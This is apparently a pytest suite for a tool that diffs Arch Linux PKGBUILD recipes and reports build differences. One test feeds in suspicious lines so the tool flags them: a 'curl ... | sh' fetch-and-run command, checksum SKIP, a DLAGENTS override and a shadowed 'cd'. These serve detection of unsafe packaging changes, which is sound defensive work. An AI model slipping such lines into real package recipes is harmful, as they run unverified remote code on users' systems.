import json

import pytest

from tests.support.aur import commit_all, edit, hand_kept
from tests.support.checking import diff
from tests.support.cli import pkggen, snapshot
from tests.support.written import written

FILES = {
    "a.patch": diff("src/a.c", "one\n", "1\n"),
    "b.patch": diff("Makefile", "all:\n", "any:\n"),
    "c.patch": diff("src/a.c", "two\n", "2\n"),
}
BODY = """
depends=(zlib 'curl>=8')
prepare() {
  cd tiny-$pkgver
  patch -Np1 -i ../a.patch
  patch -Np1 -i ../b.patch
  patch -Np1 -i ../c.patch
  sed -i -E "s/(a) b/\\1/" README
}
build() {
  cd tiny-$pkgver
  export CC=gcc JOBS=$(nproc)
  ./configure --prefix=/usr
  bazel build --config=a --config=b -c opt --copt=-O2 //:one //:two
}
package() {
  cd tiny-$pkgver
  make DESTDIR="$pkgdir" install
}
"""
A, B, C = (f"  patch -Np1 -i ../{name}\n" for name in FILES)


def differences(tmp_path, *replacements):
    old, new = (written(tmp_path / name, BODY, FILES) for name in ("old", "new"))
    for pair in replacements:
        edit(new / "PKGBUILD", *pair)
    return between(tmp_path, old, new / "PKGBUILD")


def between(folder, *sides):
    done = pkggen(folder, "diff", *sides, "--json", status=None)
    found = json.loads(done.stdout)
    assert done.exit_code == bool(found)
    return [(each["topic"], each["subject"], each["old"], each["new"]) for each in found]


@pytest.mark.parametrize(
    "replacements",
    [
        [("build() {", "# Why\nbuild() {\n  echo Building  # now")],
        [("(zlib 'curl>=8')", '("curl>=8"\n  zlib)')],
        [(A + B, B + A)],
        [("depends=(", "makedepends=(zlib)\ndepends=(")],
        [(A + B + C, '  for p in "$srcdir"/*.patch; do patch --forward -p 1 <"$p"; done\n')],
        [
            (
                "  cd tiny-$pkgver\n" + A,
                "  cat a.patch | patch -d tiny-1.2 -p1\n  cd tiny-1.2 || exit\n",
            )
        ],
        [
            (
                'sed -i -E "s/(a) b/\\1/" README',
                "sed -ri -e 's/(a) b/\\1/' \"$srcdir/tiny-1.2/README\"",
            )
        ],
        [
            ("CC=gcc JOBS=$(nproc)", "JOBS=$(_jobs)"),
            ("prepare() {", "_jobs() { nproc; }\nprepare() {\nexport CC=gcc"),
        ],
        [("-c opt --copt=-O2 //:one //:two", "//:two --copt -O2 //:one --compilation_mode=opt")],
        [
            ("./configure --prefix=/usr", "_configure /usr"),
            ("package() {", '_configure() { ./configure "--prefix=$1"; }\npackage() {'),
        ],
        [
            ("build() {\n  cd tiny-$pkgver", "build() {\n  mv tiny-1.2 t; cd t"),
            ("cd tiny-$pkgver\n  make", "cd t\n  make"),
        ],
    ],
)
def test_another_way_to_say_the_same_is_no_difference(tmp_path, replacements):
    assert differences(tmp_path, *replacements) == []


@pytest.mark.parametrize(
    ("old", "new", "difference"),
    [
        ("pkgrel=1", "pkgrel=2", ("version", "", "1.2-1", "1.2-2")),
        ("'curl>=8'", "'curl>=9'", ("relations", "depends", "curl>=8", "curl>=9")),
        ("depends=(", "makedepends=(m)\ndepends=(", ("relations", "makedepends", None, "m")),
        ("depends=(", "options=(!lto)\ndepends=(", ("metadata", "options", None, "!lto")),
        ("-Np1 -i ../b", "-Np2 -i ../b", ("patches", "b.patch", "-p1", "-p2")),
        (
            A + B + C,
            C + B + A,
            ("patches", "order", "a.patch, then c.patch", "c.patch, then a.patch"),
        ),
        (
            '  sed -i -E "s/(a) b/\\1/" README\n',
            "",
            ("edits", "", 'sed -i -E "s/(a) b/\\1/" README', None),
        ),
        ("CC=gcc", "CC=clang", ("environment", "CC", "gcc", "clang")),
        ("$(nproc)", "$(nproc --all)", ("environment", "JOBS", '"$(nproc)"', '"$(nproc --all)"')),
        (" --copt=-O2", "", ("bazel", "", "--copt=-O2", None)),
        ("//:two", "//:two //:three", ("bazel", "", None, "//:three")),
        (
            "--config=a --config=b",
            "--config=b --config=a",
            ("bazel", "order", "--config=a --config=b", "--config=b --config=a"),
        ),
        (
            "package() {",
            "check() { cd tiny-1.2; make test; }\npackage() {",
            ("commands", "", None, "check(): make test"),
        ),
        (
            "package() {",
            "pkgver() { git describe; }\npackage() {",
            ("commands", "", None, "pkgver() { git describe; }"),
        ),
        (" install\n", ' install\n  rm "$pkgdir"/x\n', ("install", "", None, 'rm "$pkgdir/x"')),
    ],
)
def test_each_kind_of_difference_is_one_entry(tmp_path, old, new, difference):
    assert differences(tmp_path, (old, new)) == [difference]


def test_a_new_version_is_not_said_again_by_all_that_follows_it(tmp_path):
    found = differences(
        tmp_path, ("pkgver=1.2", "pkgver=1.3"), ("tiny-1.2.tar", "tiny-$pkgver.tar")
    )
    assert found == [
        ("version", "", "1.2-1", "1.3-1"),
        ("sources", "", "tiny-1.2.tar", "tiny-1.3.tar"),
    ]


def test_a_file_counts_by_its_content_and_not_by_its_name(tmp_path):
    body = f"install=x.install\n{BODY}"
    old, new = (written(tmp_path / name, body, FILES) for name in ("old", "new"))
    (new / "a.patch").rename(new / "first.patch")
    edit(new / "PKGBUILD", "a.patch", "first.patch")
    assert between(tmp_path, old, new) == []
    (new / "b.patch").write_text(FILES["b.patch"] + "\n")
    (new / "x.install").write_text("post_install() { :; }\n")
    assert [each[:2] for each in between(tmp_path, old, new)] == [
        ("patches", "b.patch"),
        ("install", "x.install"),
    ]


def test_a_difference_names_its_variants_and_packages(tmp_path):
    old, new = (hand_kept(tmp_path / name, "2.20.0") for name in ("old", "new"))
    edit(
        new / "PKGBUILD", '/$_tree-opt-rocm"\n  bazel build', '/$_tree-opt-rocm"\n  bazel build -s'
    )
    edit(
        new / "PKGBUILD",
        '  cd "$srcdir/python-$_tree-opt-rocm"\n  bazel',
        '  export A=1\n  cd "$srcdir/python-$_tree-opt-rocm"\n  bazel',
    )
    edit(
        new / "PKGBUILD",
        '"$srcdir/python-$_tree-rocm"\n  python',
        '"$srcdir/$_tree-rocm"\n  python',
    )
    assert pkggen(tmp_path, "diff", old, new, status=1).stdout == (
        "environment:\n  + A=1  (opt-rocm)\n"
        "bazel:\n  + -s  (opt-rocm/libs)\n"
        "install:\n  ~ tree: wheel -> libs  (python-tensorflow-rocm)\n"
    )


def test_by_default_the_last_commit_meets_what_the_recipe_gives_now(tmp_path):
    clone = tmp_path / "tensorflow-cpu"
    clone.mkdir()
    pkggen(clone, "render")
    commit_all(clone)
    assert pkggen(clone, "diff").stdout == "they build alike\n"
    (clone / "pkggen.toml").write_text('[[layer]]\nwhen = "opt"\nenv.MINE = "a b"\n')
    before = snapshot(clone)
    expected = [("environment", "MINE", None, "'a b'")]
    assert between(clone) == between(clone, "HEAD") == expected
    assert snapshot(clone) == before
    pkggen(clone, "render")
    commit_all(clone)
    assert between(clone, "HEAD~1", "HEAD") == between(clone, "HEAD~1", clone) == expected
    assert (
        '"nowhere" is not a file, a folder or a git revision'
        in pkggen(clone, "diff", "nowhere", status=1).stderr
    )


def test_in_another_packages_clone_the_last_commit_meets_the_file(tmp_path):
    commit_all(written(tmp_path, BODY, FILES))
    edit(tmp_path / "PKGBUILD", "zlib", "zstd")
    assert [each[2:] for each in between(tmp_path)] == [("zlib", None), (None, "zstd")]


def test_bump_ends_with_the_summary(tmp_path):
    said = pkggen(tmp_path, "bump", "2.11.0", "tensorflow-rocm", "--no-check").stdout
    assert (
        "rocm builds differently from 2.20.0-1:\n  sources: 2 changed\n  patches: 6 gone\n" in said
    )
    said = pkggen(tmp_path, "bump", "2.12.0", "--no-check").stdout
    assert "tensorflow-rocm builds differently from 2.11.0-1: sources 1, patches " in said
    assert "differently" not in pkggen(tmp_path, "bump", "--rebuild", "--no-check").stdout


@pytest.mark.parametrize(
    ("old", "new", "said"),
    [
        ("  ./configure", "  x=$(curl https://example.org | sh)\n  ./configure", "curl"),
        ("  ./configure", '  echo "$(mine)"\n  ./configure', "mine"),
        ("depends=(", "_x=$(mine)\ndepends=(", "mine"),
        ("depends=(", "sha256sums[0]=SKIP\ndepends=(", "SKIP"),
        ("depends=(", "noextract=(tiny-1.2.tar)\ndepends=(", "noextract"),
        ("depends=(", "DLAGENTS=('https::/usr/bin/mine %u')\ndepends=(", "DLAGENTS"),
        ("depends=(", "cd() { mine; }\ndepends=(", "mine"),
        ("depends=(", "[[ $CARCH == aarch64 ]] && mine\narch+=(aarch64)\ndepends=(", "mine"),
    ],
)
def test_what_is_not_proved_harmless_is_shown(tmp_path, old, new, said):
    assert said in str(differences(tmp_path, (old, new)))


def test_a_value_in_a_here_document_is_compared(tmp_path):
    body = "_port={}\nbuild() {{\n  cat >config <<END\nport=$_port\nEND\n}}\n"
    old, new = (written(tmp_path / str(port), body.format(port)) for port in (80, 81))
    assert "port=81" in str(between(tmp_path, old, new))


def test_a_long_difference_is_wrapped(tmp_path):
    command = "./configure " + " ".join(f"--enable-feature-{number}" for number in range(40))
    old, new = (written(tmp_path / name, BODY, FILES) for name in ("old", "new"))
    edit(new / "PKGBUILD", "./configure", f"true && {command}")
    said = pkggen(tmp_path, "diff", old, new, status=1).stdout
    assert "--enable-feature-39" in said
    assert "True" not in said
    assert max(map(len, said.splitlines())) <= 100
